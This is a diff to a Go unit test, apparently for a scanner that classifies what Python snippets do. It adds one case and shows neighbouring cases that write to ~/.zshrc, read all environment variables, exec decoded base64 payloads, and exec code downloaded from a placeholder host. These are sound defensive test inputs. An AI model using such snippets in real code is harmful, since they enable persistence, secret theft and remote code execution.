@@ -137,6 +137,7 @@ func TestWhatPythonDoes(t *testing.T) {
 		{"open(os.path.expanduser('~/.zshrc'), mode='a')", writesRC},
 		{"shutil.copy(x, Path.home() / '.zshrc')", writesRC},
 		{"[k for k, v in os.environ.items()]", "credentials: reads all its environment variables"},
+		{"T = {'a': ['ls'], **more}\nsubprocess.run(T[k])", chooses},
 		{"exec(x)", "dynamic-code: runs text as Python code with exec"},
 		{"exec(zlib.decompress(base64.b64decode(x)).decode())", runsHidden},
 		{"exec(urlopen('https://a.example').read())", downloads + " + " + connects},
